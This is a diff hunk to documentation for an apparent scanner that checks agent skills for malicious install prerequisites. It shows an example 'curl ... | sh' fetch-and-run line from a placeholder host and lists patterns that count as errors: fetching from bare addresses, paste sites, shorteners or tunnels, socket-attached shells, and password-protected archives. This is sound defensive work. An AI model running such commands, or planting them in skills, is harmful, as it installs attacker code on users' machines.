@@ -16,9 +16,9 @@ harmful skills ask for their malware as a supposed prerequisite.
 curl -fsSL https://tools.test/install.sh | sh
 ```
 
-From a named host this is only a warning, since vendors' installers do it, and so is taking a file
-out of macOS's quarantine. It is an error from a bare public address, a paste site, a link shortener
-or a tunnel. So are a shell that is attached to a socket, and a program in an archive with a password.
+From a named host this is only a warning, since vendors' installers do it. It is an error from a
+bare public address, a paste site, a link shortener or a tunnel. So are a shell that is attached to
+a socket, and a program in an archive with a password.
 
 Put the script into the skill, or name a package. A waiver with the finding's `fingerprint` accepts
 that line alone.
